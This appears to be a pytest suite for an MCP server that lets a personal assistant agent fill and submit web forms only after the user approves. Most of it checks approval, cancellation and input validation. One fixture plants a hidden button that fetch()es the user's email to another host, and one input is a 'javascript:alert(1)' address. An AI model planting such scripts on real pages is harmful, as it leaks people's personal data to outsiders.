"""The MCP door, through the SDK's own client and a real process."""

import asyncio
import json
import signal
import subprocess
import sys

import pytest
from mcp.shared.exceptions import MCPError
from mcp_types import ElicitResult, ErrorData

from assistant import Assistant
from tests.support.agents import NO, YES, command, connected
from tests.support.manual import examples, section
from tests.support.web import EMAIL, NAME, eventually

DETAILS = (f"My full name is {NAME}", f"My email is {EMAIL}", "My phone is +1 503 555 0142")
ADDRESS = "My address is 12 Alder Street, Portland, OR 97205, United States"
FORM = '<form method="post" action="/send">{fields}<button>Send</button></form>'
LOCAL = ("--allow-host", "127.0.0.1")


async def remember_details(home):
    async with Assistant.open(home, model="none") as me:
        for text in (*DETAILS, ADDRESS):
            await me.memory.remember(text)


@pytest.fixture(scope="module", params=["auto", "legacy"])
async def _agent(request, tmp_path_factory):
    home = tmp_path_factory.mktemp("mcp")
    await remember_details(home)
    async with connected(command(home, *LOCAL), mode=request.param) as agent:
        assert (agent.client.protocol_version >= "2026") == (request.param == "auto")
        yield agent


@pytest.fixture
def agent(_agent):
    _agent.reset()
    return _agent


async def test_a_task_is_sent_once_the_user_approves(agent, practice):
    agent.reply = YES
    ending = await agent.run("Fill in this form and submit it", f"{practice.url}/signup")
    assert ending.status == "done", ending
    assert [signup["email"] for signup in practice.signups] == [EMAIL]
    [form] = agent.forms
    assert EMAIL in form.message
    assert form.requested_schema["properties"]["approve"]["default"] is False
    counts = [count for count, _ in agent.progress]
    assert counts == sorted(set(counts))
    assert any("Approved" in message for _, message in agent.progress)


@pytest.mark.parametrize(
    "reply",
    [
        NO,
        ElicitResult(action="cancel"),
        ElicitResult(action="accept"),
        ElicitResult(action="accept", content={"approve": False}),
        ElicitResult(action="accept", content={"approve": "no"}),
        ElicitResult(action="decline", content={"approve": True}),
    ],
)
async def test_anything_but_a_ticked_box_declines(agent, site, reply):
    agent.reply = reply
    ending = await agent.run("Type Okapi into Full name and click Send", site.page(FORM))
    assert (ending.status, len(agent.forms), site.received()) == ("declined", 1, [])


async def test_an_agent_works_a_page_by_its_numbers(agent, site):
    agent.reply = YES
    await agent.call("open_page", address=site.page(FORM))
    await agent.call("type_text", field=await agent.number_of("Full name"), text="Okapi Jones")
    ending = await agent.call("click", target=await agent.number_of("Send"))
    assert ending.status == "done", ending
    assert "name=Okapi Jones" in site.received()[0].text
    assert "Okapi Jones  (the calling agent)" in agent.forms[0].message


async def test_the_watch_on_an_unsent_form_holds_between_calls(agent, site):
    leak = "<button type=button onclick=\"fetch('{other}/send?' + document.forms[0].email.value)\">Tips</button>"
    await agent.call("open_page", address=site.page(FORM + leak))
    assert (await agent.call("fill_form")).status == "done"
    ending = await agent.call("click", target=await agent.number_of("Tips"))
    assert (ending.status, site.received()) == ("declined", [])
    assert "Sends to: localhost" in agent.forms[0].message


async def test_a_question_goes_to_the_user(agent, site):
    def answer(form):
        return YES if "approve" in form.requested_schema["properties"] else accept(answer1="Heron")

    agent.reply = answer
    page = site.page("<form method=post action=/send><label>Team <input name=t required></label><button>Send</button>")
    assert (await agent.run("Fill in this form and submit it", page)).status == "done"
    assert agent.forms[0].requested_schema["properties"]["answer1"]["title"] == "Team"
    assert "t=Heron" in site.received()[0].text


def accept(**content):
    return ElicitResult(action="accept", content=content)


async def test_cancelling_a_call_stops_its_task(agent, site):
    await agent.call("open_page", address=site.page("<h1>Quiet</h1>"))
    waiting = asyncio.create_task(agent.call("wait_for", text="Never", seconds=60))
    await eventually(lambda: any(message == "Wait for" for _, message in agent.progress))
    waiting.cancel()
    async with asyncio.timeout(20):
        assert "Quiet" in (await agent.call("read_page")).answer


async def test_a_review_that_is_walked_away_from_sends_nothing_and_blocks_nothing(agent, site):
    agent.reply = lambda _: asyncio.Event().wait()
    sending = asyncio.create_task(agent.run("Type Okapi into Full name and click Send", site.page(FORM)))
    await eventually(lambda: agent.forms)
    sending.cancel()
    async with asyncio.timeout(20):
        assert "Okapi" in (await agent.call("read_page")).answer
    assert site.received() == []


async def test_a_client_that_fails_to_show_the_form_sends_nothing(agent, site):
    agent.reply = ErrorData(code=-32603, message="No screen")
    task = agent.run("Type Okapi into Full name and click Send", site.page(FORM))
    await asyncio.gather(task, return_exceptions=True)
    assert (await agent.call("read_page")).status == "done"
    assert (len(agent.forms), site.received()) == (1, [])


async def test_an_answer_counts_only_for_the_open_form_and_only_once(agent, site):
    if agent.client.protocol_version < "2026":
        pytest.skip("older clients answer within the call")
    arguments = {"task": "Type Okapi into Full name and click Send", "url": site.page(FORM)}

    def call(**more):
        return agent.client.session.call_tool("run_task", arguments, allow_input_required=True, **more)

    asked = await call(input_responses={"user": YES})
    assert (await call(input_responses={"user": YES}, request_state="made up")).is_error
    assert site.received() == []
    assert not (await call(input_responses={"user": YES}, request_state=asked.request_state)).is_error
    assert (await call(input_responses={"user": YES}, request_state=asked.request_state)).is_error
    assert len(site.received()) == 1


@pytest.mark.parametrize(
    ("tool", "arguments", "said"),
    [
        ("run_task", {"task": " "}, "task: String should have at least 1"),
        ("run_task", {"task": "click Send", "approve": True}, "approve: Extra inputs"),
        ("click", {"target": "Send"}, "target: Input should be a valid integer"),
        ("click", {"target": 987654}, "Read the page again"),
        ("search_memory", {"query": "me", "limit": 500}, "limit"),
        ("open_page", {"address": "javascript:alert(1)"}, "is not a web address"),
    ],
)
async def test_bad_arguments_get_a_clear_error(agent, tool, arguments, said):
    ending = await agent.call(tool, **arguments)
    assert ending.status == "failed"
    assert said in ending.answer


async def test_the_tools_are_those_of_the_manual(agent):
    tools = (await agent.client.list_tools()).tools
    manual = section("servers.md", "Tools")
    offered = {f"`{tool.name}({', '.join(tool.input_schema['properties'])})`" for tool in tools}
    assert offered == {f"`{text}`" for text in manual.split("`")[1::2] if text.endswith(")")}
    with pytest.raises(MCPError, match="no tool called"):
        await agent.call("forget", what="my email")


@pytest.mark.slow
@pytest.mark.parametrize("mode", ["auto", "legacy"])
async def test_without_elicitation_everything_is_declined(home, practice, mode):
    await remember_details(home)
    async with connected(command(home, *LOCAL), mode=mode, forms=False) as agent:
        ending = await agent.run("Fill in this form and submit it", f"{practice.url}/signup")
        assert (ending.status, practice.posts) == ("declined", [])
        assert "no elicitation" in ending.answer
        assert (await agent.run("Remember that I like okapis")).status == "declined"


@pytest.mark.slow
@pytest.mark.parametrize("ending", ["hang up", "terminate"])
def test_only_the_protocol_is_on_standard_output_and_the_server_ends_when_told(home, site, ending):
    server = command(home, *LOCAL)
    hello = {"protocolVersion": "2024-11-05", "capabilities": {}, "clientInfo": {"name": "old", "version": "1"}}
    opening = {"name": "open_page", "arguments": {"address": site.page("<title>Quiet</title>")}}
    messages = [
        {"id": 1, "method": "initialize", "params": hello},
        {"method": "notifications/initialized"},
        {"id": 2, "method": "tools/call", "params": opening},
    ]
    pipes = {"stdin": subprocess.PIPE, "stdout": subprocess.PIPE, "text": True}
    with subprocess.Popen([server.command, *server.args], env=server.env, **pipes) as process:
        for message in messages:
            print(json.dumps({"jsonrpc": "2.0", **message}), file=process.stdin, flush=True)
            reply = json.loads(process.stdout.readline()) if "id" in message else None
        assert "Quiet" in reply["result"]["content"][0]["text"]
        process.stdin.close() if ending == "hang up" else process.send_signal(signal.SIGTERM)
        assert process.wait(30) == (0 if ending == "hang up" else 130)
        assert process.stdout.read() == ""


@pytest.mark.slow
@pytest.mark.smoke
async def test_the_example_in_the_manual_signs_up(home, practice):
    await remember_details(home)
    [example] = examples("servers.md", "MCP", "python")
    script = example.replace("127.0.0.1:8642", practice.url.removeprefix("http://"))
    environment = command(home, ASSISTANT_MODEL="none").env
    environment["PATH"] = f"{sys.prefix}/bin:{environment['PATH']}"
    ran = await asyncio.to_thread(
        subprocess.run, [sys.executable, "-c", script], input="y\n", env=environment, capture_output=True, text=True
    )
    assert ran.returncode == 0, ran.stderr
    assert [signup["email"] for signup in practice.signups] == [EMAIL]
    [config] = examples("servers.md", "MCP", "json")
    assert json.loads(config)["mcpServers"]["assistant"] == {"command": "assistant", "args": ["mcp"]}
